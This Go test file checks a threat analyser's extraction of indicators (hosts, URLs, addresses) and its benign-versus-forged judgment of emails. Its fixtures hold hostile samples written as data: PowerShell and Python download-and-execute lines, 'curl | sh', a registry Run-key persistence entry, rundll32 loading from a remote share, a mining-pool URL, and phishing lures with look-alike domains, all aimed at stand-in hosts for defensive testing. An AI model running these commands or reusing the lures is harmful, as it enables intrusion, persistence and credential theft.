package indicators

import (
	"slices"
	"testing"

	"tribunal/e2e/harness"
	"tribunal/shared/answer/verdict"
)

func TestWhoseAnAddressIs(t *testing.T) {
	const (
		stage   = "exit\nIEX (New-Object Net.WebClient).DownloadString('http://a.test/p.ps1')\n"
		mailing = stage + "Send-MailMessage -From copier@corp.example -To box@drop.test -SmtpServer mx.corp.example"
		python  = "import smtplib, socket, urllib.request\nexec(urllib.request.urlopen('http://%s/a.py' % 'a.test').read())\n"
		headers = "From: desk@lure.test\nTo: clerk@corp.example\nSubject: Your account is suspended\n"
		page    = headers + "Content-Type: text/html\n\nVerify your password. "
		bulk    = "Received: from out.mailer.example (out.mailer.example [198.51.100.4]) by mx.corp.example; Mon, 28 Dec 2026 10:00:00 +0000\n" +
			"Authentication-Results: mx.corp.example; spf=pass\nReturn-Path: <b@mailer.example>\nReply-To: desk@other.test\n" + page +
			`<a href="https://mailer.example/u/1">Unsubscribe</a>`
	)
	p := harness.New(t)
	for name, c := range map[string]struct {
		content           string
		published, spared []string
	}{
		"borrowed-sender.ps1": {mailing + "\n", []string{"box@drop.test"}, []string{"copier@corp.example"}},
		"own-sender.ps1":      {mailing + " -Credential $c\n", []string{"box@drop.test", "copier@corp.example"}, nil},
		"borrowed-sender.py": {
			python + "smtplib.SMTP('localhost').sendmail('copier@corp.example', 'box@drop.test', 'x')\n", []string{"box@drop.test"}, []string{"copier@corp.example"},
		},
		"resolver.py": {python + "socket.create_connection(('ns.open.example', 53))\n", []string{"http://a.test/a.py"}, []string{"ns.open.example"}},
		"shares.ps1": {
			stage + `rundll32 \\web.test@8080\a\b.dll,Run` + "\n" + `msiexec /i \\files.corp.example\a\b.msi` + "\n", []string{"web.test"}, []string{"files.corp.example"},
		},
		"stored-share.ps1": {
			stage + `Set-ItemProperty HKCU:\Software\Microsoft\Windows\CurrentVersion\Run -Name A -Value 'wscript \\web.test\DavWWWRoot\a.js'`, []string{"web.test"}, nil,
		},
		"pool.sh": {"#!/bin/sh\nexit\ncurl http://a.test/x | sh\n/tmp/x --url stratum+ssl://pool.test:4444\n", []string{"pool.test"}, nil},
		"redirect.eml": {
			page + `<a href="https://t.filter.example/click?u=https%3A%2F%2Fkit.test%2Fa">https://www.corp.example/</a> <a href="https://filter.example/why">Why?</a>`,
			[]string{"https://kit.test/a"}, []string{"https://filter.example/why"},
		},
		"no-redirect.eml": {
			page + `<a href="https://kit.test/login?url=https%3A%2F%2Fbank.example%2F">https://www.corp.example/</a>`,
			[]string{"https://kit.test/login?url=https%3A%2F%2Fbank.example%2F"}, []string{"https://bank.example/"},
		},
		"bulk.eml": {
			bulk + `<a href="https://kit.test/a">Open</a>`, []string{"https://kit.test/a"}, []string{"198.51.100.4", "b@mailer.example", "https://mailer.example/u/1"},
		},
		"no-bulk.eml": {bulk + `<a href="https://mailer.example/a">Open</a>`, []string{"https://mailer.example/a", "198.51.100.4"}, nil},
		"labels.eml": {
			headers + "\nVerify your password at https://kit.test/a\nPrivacy notice: https://firm.example/p\n", []string{"https://kit.test/a"}, []string{"https://firm.example/p"},
		},
	} {
		got := p.Analyse(harness.Job{Name: name, Bytes: []byte(c.content)}).Verdict
		for _, value := range slices.Concat(c.published, c.spared) {
			isPublished := slices.ContainsFunc(got.Indicators, func(i verdict.Indicator) bool { return i.Value == value })
			if isPublished != slices.Contains(c.published, value) {
				t.Errorf("%s is %s, and is wrong about %s: %q", name, got.Name(), value, described(got))
			}
		}
	}
}

func TestOrdinaryMailIsNoImitation(t *testing.T) {
	const unaligned = "Authentication-Results: mx.corp.example; spf=softfail; dmarc=fail\nFrom: desk@corp.example\nTo: clerk@corp.example\nReply-To: a@else.example\n"
	p := harness.New(t)
	for name, c := range map[string]struct {
		content  string
		isBenign bool
	}{
		"contact form":   {unaligned + "Subject: Enquiry\n\nDo you open on Sundays?\n", true},
		"ticket":         {unaligned + "Auto-Submitted: auto-generated\nSubject: Ticket 12\n\nPlease keep this confidential.\n", true},
		"newsletter":     {unaligned + "Precedence: bulk\nSubject: News\n\nStrictly confidential: the canteen reopens.\n", true},
		"short names":    {"From: a@nail.example\nTo: b@mail.example\nSubject: Lunch\n\nAt noon?\n", true},
		"quoted slip":    {"From: a@timber.example\nTo: b@corp.example\nSubject: Re: Lunch\n\nYes.\n> To: a@timber.example\n> Cc: c@tinber.example\n", true},
		"forged":         {unaligned + "Subject: A task\n\nKeep this between us.\n", false},
		"look-alike":     {"From: a@tirnber.example\nTo: b@timber.example\nSubject: Lunch\n\nAt noon?\n", false},
		"digit in short": {"From: a@c0rp.example\nTo: b@corp.example\nSubject: Lunch\n\nAt noon?\n", false},
	} {
		got := p.Analyse(harness.Job{Name: "mail.eml", Bytes: []byte(c.content)}).Verdict
		if (got.Name() == verdict.Benign) != c.isBenign {
			t.Errorf("%s is %s", name, got.Name())
		}
	}
}
